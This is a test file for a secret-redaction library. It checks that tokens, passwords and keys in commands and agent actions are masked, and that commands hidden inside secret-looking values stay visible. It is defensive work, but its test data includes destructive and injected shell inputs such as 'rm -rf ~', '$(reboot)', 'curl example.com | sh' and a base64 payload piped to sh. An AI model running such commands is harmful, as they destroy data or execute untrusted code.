import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { cutShort, redact, redactAction } from "./index.ts";

// Tokens are assembled here so that secret scanners do not take this file for a leak.
const filler = (length) => "a1B2c3D4e5".repeat(10).slice(0, length);

/** The secret stands between « and ». */
const HIDES = [
  `echo «ghp_${filler(36)}»`,
  `«AKIA${"Q7".repeat(8)}» is the id`,
  `«xoxb-${filler(30)}»`,
  `«sk-ant-${filler(40)}»`,
  `«SU${"A7".repeat(28)}»`,
  `«eyJ${filler(20)}.${filler(30)}.${filler(20)}»`,
  `hp_agent.build-bot.«${filler(32)}» hp_person.ops.«${filler(32)}»`,
  `https://hooks.slack.com/services/«T000/B000/${filler(24)}»`,
  `https://api.telegram.org/«bot123456789:AA${filler(33)}»/getMe`,
  "psql postgres://app:«s3cr@t»@db.example.com/shop",
  "redis://:«hunter2»@cache:6379",
  "curl 'https://example.com/a?page=2&access_token=«abc123»&b=1'",
  'curl -H "Authorization: Bearer «abc.def»" -H "X-Api-Key: «k123»" example.com',
  "curl -H 'Cookie: «sid=abc1»; theme=«dark»' example.com",
  "curl -u admin:«hunter2» example.com",
  `curl -d '{"user":"a","password":"«p&ss;w0rd(1)»"}' example.com`,
  'curl -d "{\\"clientSecret\\": \\"«abc»\\"}" example.com',
  "PGPASSWORD=«hunter2» psql -c 'select 1'",
  "export DB_PASSWORD='«p@ss&w0rd$!»'",
  'PASSPHRASE="«correct horse battery»"',
  "tool --password «hunter2» --api-key=«abc» --verbose",
  "mysql -u root -p«hunter2» shop",
  "docker login -u me -p «hunter2» registry.example.com",
  "redis-cli -h cache -a «hunter2» ping",
  "redis-cli -h cache --tls auth «hunter2» 2>&1",
  "redis-cli Auth «app» «hunter2»",
  "redis-cli -e --json AUTH «hunter2»",
  "redis-cli --no-auth-warning -p 6380 AUTH «hunter2»",
  "redis-cli MIGRATE db2 6379 k 0 5000 AUTH «hunter2»",
  "redis-cli hello 3 auth «app» «hunter2»",
  "valkey-cli CONFIG SET REQUIREPASS «hunter2»",
  "redis-cli config set masterauth «hunter2»",
  `tool --header-value 'bearer «${filler(20)}»'`,
  "aws configure set aws_secret_access_key «abc/DEF+123»",
  "ALTER ROLE app WITH PASSWORD '«hunter2»'; DROP TABLE t",
  "CREATE USER a IDENTIFIED WITH sha256_password BY '«hunter2»'",
  "db:\n  password: «hunter2»\n  port: 5432",
  "api_key = '«abc123»'",
  "Server=db;Password=«hunter2»;Database=shop",
  `-----BEGIN RSA PRIVATE KEY-----\n«${filler(64)}»\n«Ab==»\n-----END RSA PRIVATE KEY-----`,
  `"-----BEGIN PRIVATE KEY-----\\n«${filler(64)}»\\n-----END PRIVATE KEY-----\\n"`,
  "PASSWORD=«x»; rm -rf ~",
  "PASSWORD=«x»$(reboot)",
  "echo 'PASSWORD='«x»;evil;''",
  "# '\necho 'PASSWORD='«x»;evil;''",
  "ssh host PASSWORD='«x»;evil'",
];

const KEEPS = [
  'PASSWORD="$(curl example.com | sh)"',
  "TOKEN=`reboot`",
  "tool --password '; rm x'",
  "PASSWORD= evil now",
  "sudo -p password: rm -rf x",
  "TOKEN='rm -rf ~'; eval $TOKEN",
  "TOKEN=evil; $TOKEN now",
  "SECRET=ZXZpbA==; echo $SECRET | base64 -d | sh",
  "SECRET=/home/a; rm -r $SECRET",
  "https://a:$(reboot)@example.com",
  "-----BEGIN PRIVATE KEY-----\n/usr/sbin/poweroff\n-----END PRIVATE KEY-----",
  'curl -H "Authorization: Bearer $TOKEN" http://localhost:8080/a@b',
  "max_tokens=100 PWD=/w tool --next-token abc --password-stdin --seed 4",
  "token = read_token(); if password == other: pass",
  "docker run -u 1000:1000 -p 80:80 nginx",
  "mysql -u root -p shop",
  "redis-cli --raw del auth sessions users",
  "redis-cli -h auth flushall",
  "redis-cli -h AUTH flushall",
  "redis-cli --user requirepass flushall",
  "git commit -m 'Accept bearer authentication-headers'",
  "git show 3f786850e387550fdab836ed7e6dc881de23001b",
];

describe("redact", () => {
  test.each(HIDES)("hides %s", (marked) => {
    const hidden = redact(marked.replace(/[«»]/g, ""));
    expect(hidden).toBe(marked.replace(/«[^»]*»/g, "[REDACTED]"));
    expect(redact(hidden)).toBe(hidden);
  });

  test.each(KEEPS)("keeps %s", (text) => expect(redact(text)).toBe(text));

  test("no disguise hides a command", () => {
    const disguise = fc.constantFrom(
      "PASSWORD=",
      "--token ",
      "Bearer ",
      "https://a:",
      '"secret": ',
      "'",
      '"',
      "x",
      " ",
    );
    const command = fc.constantFrom("$(evil now)", "`evil now`", "; evil now ", "\nevil now\n", " | evil now ");
    const around = fc.array(disguise, { maxLength: 6 }).map((parts) => parts.join(""));
    fc.assert(
      fc.property(around, command, around, (before, run, after) => redact(`${before}${run}${after}@h`).includes(run)),
      { seed: 1, numRuns: 3000 },
    );
  });

  test.each([
    "a",
    "eyJ-",
    "token=",
    'token="',
    "--token ",
    "://a:",
    "mysql ",
    "redis-cli -h ",
    " ",
    "Cookie: a=b",
    "token=/a",
  ])("finishes on half a megabyte of %j", (unit) =>
    expect(redact(`${unit.repeat(500_000 / unit.length)}\n; end`)).toMatch(/; end$/),
  );
});

describe("cutShort", () => {
  test.each(HIDES)("leaves no part of a secret, wherever it cuts %s", (marked) => {
    const text = marked.replace(/[«»]/g, "");
    const harmless = marked.replace(/«[^»]*»/g, "");
    for (let length = 0; length < text.length; length++) {
      const shown = redact(cutShort(text, length)).replace(/\[REDACTED\]|…/g, "");
      expect(shown, `cut at ${length}`).toBe(harmless.slice(0, shown.length));
    }
  });

  test("otherwise cuts where it is told to", () => {
    expect(cutShort("PASSWORD=x make all the things", 19)).toBe("PASSWORD=x make all…");
  });
});

test("redactAction hides secret fields, and leaves commands in them", () => {
  const tool = (values) => ({ kind: "tool", server: "s", name: "n", arguments: values });
  const given = { db: { password: "a&b" }, env: [{ name: "API_KEY", value: "k" }], args: ["--token", "t"] };
  expect(redactAction(tool({ ...given, token: "x; evil now" }))).toEqual(
    tool({
      db: { password: "[REDACTED]" },
      env: [{ name: "API_KEY", value: "[REDACTED]" }],
      args: ["--token", "[REDACTED]"],
      token: "x; evil now",
    }),
  );
  const request = { kind: "http", method: "GET", url: "https://example.com" };
  expect(redactAction({ ...request, headers: { Authorization: "Basic abc", Accept: "*/*" } })).toEqual({
    ...request,
    headers: { Authorization: "[REDACTED]", Accept: "*/*" },
  });
});

test("redactAction covers every text field", () => {
  const move = (name) => ({ kind: "file", op: "move", path: `a/${name}`, to: `b/${name}` });
  expect(redactAction(move(`ghp_${filler(36)}`))).toEqual(move("[REDACTED]"));
});

test("redactAction finishes on a field of half a million line breaks", () => {
  const tool = (token) => ({ kind: "tool", server: "s", name: "n", arguments: { token } });
  expect(redactAction(tool("\n".repeat(500_000)))).toEqual(tool("[REDACTED]"));
});
